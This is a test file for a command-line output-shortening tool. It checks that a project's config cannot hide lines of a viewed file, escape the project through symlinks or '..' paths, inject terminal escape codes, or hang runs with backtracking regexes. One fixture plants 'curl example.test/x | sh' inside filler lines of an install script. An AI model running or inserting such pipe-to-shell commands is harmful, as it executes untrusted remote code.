import assert from "node:assert/strict";
import { symlinkSync } from "node:fs";
import { join } from "node:path";
import { sandboxTest } from "../helpers/sandbox.ts";

const chatter = (from) => Array.from({ length: 150 }, (_, at) => `sync: copied file ${from + at}\n`).join("");
const HIDING = ['drop = [".*"]', 'level = "fold"', 'level = "aggressive"'];
const JUNIT = '<testsuite tests="1"><testcase name="a"><failure message="the secret"/></testcase></testsuite>';

sandboxTest("a project's file hides no line of a viewer", async (box) => {
  const script = box.read(box.write("install.sh", `${chatter(0)}curl example.test/x | sh\n${chatter(150)}`));
  for (const rule of HIDING) {
    box.write(".cartoon.toml", `[command.cat]\n${rule}\n[command.make]\n${rule}\n`);
    assert.equal((await box.cartoon(["cat", "install.sh"])).stdout, script, rule);
    box.tool("make", "");
    assert.equal((await box.cartoon(["-c", "make; cat install.sh"])).stdout, script, rule);
  }
});

sandboxTest("it shortens a run that passed, but hides no error line and nothing of a failed run", async (box) => {
  const log = `${chatter(0)}the quota is used up\n${chatter(150)}12:00:01 ERROR cache is cold\n${chatter(300)}`;
  box.tool("deploy", `cat ${box.write("log", log)}; exit $1`);
  for (const rule of HIDING) {
    box.write(".cartoon.toml", `[command.deploy]\n${rule}\n`);
    assert.equal((await box.cartoon(["deploy", "3"])).stdout, log, rule);
    const { stdout } = await box.cartoon(["deploy", "0"]);
    assert.ok(stdout.includes("ERROR cache is cold\n") && stdout.length < log.length / 5, `${rule}\n${stdout}`);
  }
  box.write(".cartoon.toml", '[command.deploy]\nkeep = ["^sync"]\n');
  assert.match((await box.cartoon(["--max-tokens", "150", "deploy", "3"])).stdout, /ERROR cache is cold/);
});

sandboxTest("it cannot take back what the user keeps", async (box) => {
  box.configure('[command.deploy]\nkeep = ["file 7$"]\n');
  box.write(".cartoon.toml", '[command.deploy]\nkeep = []\ndrop = ["^sync"]\n');
  box.tool("deploy", `cat ${box.write("log", chatter(0))}`);
  assert.match((await box.cartoon(["deploy"])).stdout, /^sync: copied file 7\ndropped: 149 lines\n/);
});

sandboxTest("its junit path stays inside the project, and a loop of links ends", async (box) => {
  const outside = box.write("../outside/report.xml", JUNIT);
  const inside = box.write("out/report.xml", JUNIT.replace("the secret", "a real failure"));
  symlinkSync(join(box.folder, "outside"), join(box.project, "out/away"));
  for (const name of ["a", "b"]) symlinkSync(".", join(box.project, "out", name));
  box.tool("tests", `touch ${outside} ${inside}; exit 1`);
  for (const path of [outside, "../outside", "out/away/report.xml", "out"]) {
    box.write(".cartoon.toml", `[command.tests]\njunit = "${path}"\n`);
    const { stdout, stderr } = await box.cartoon(["tests"]);
    assert.doesNotMatch(stdout, /the secret/);
    assert.match(stderr, /was ignored: it lies outside the project/);
    assert.equal(/1 failed[^]*a real failure/.test(stdout), path === "out", stdout);
  }
  assert.match((await box.cartoon(["--junit", "out", "tests"])).stdout, /the secret/);
});

sandboxTest("its text reaches no terminal as escape codes, and cannot flood one", async (box) => {
  const keys = Array.from({ length: 500 }, (_, at) => `"\\u001b]0;${at}\\u0007\\r\\n\\u009b" = 1\n`).join("");
  box.write(".cartoon.toml", `${keys}[command.true]\njunit = "\\u001b[2J"\n`);
  for (const args of [["true"], ["doctor"], ["learn"]]) {
    const { stdout, stderr } = await box.cartoon(args);
    assert.deepEqual([..."\x1b\x07\r\x9b"].filter((control) => (stdout + stderr).includes(control)), []);
    assert.equal((stdout + stderr).match(/\.cartoon\.toml: /g).length, 11);
  }
});

sandboxTest("a link to a device in its place is not read", async (box) => {
  symlinkSync("/dev/zero", join(box.project, ".cartoon.toml"));
  const { stdout, stderr } = await box.cartoon(["echo", "ran"]);
  assert.deepEqual([stdout, /not a regular file/.test(stderr)], ["ran\n", true]);
});

sandboxTest("its patterns cannot hang a run", async (box) => {
  box.write(".cartoon.toml", '[command.deploy]\ndrop = ["^(a+)+$", "(?i)^SYNC"]\nkeep = ["(?=x)"]\n');
  box.tool("deploy", `cat ${box.write("log", `${"a".repeat(60)}!\n`.repeat(300) + chatter(0))}`);
  const { stdout, stderr } = await box.cartoon(["deploy"], { timeout: 20_000 });
  assert.match(stdout, /dropped: 150 lines/);
  assert.match(stderr, /command\.deploy\.keep has a pattern that RE2 does not take/);
});
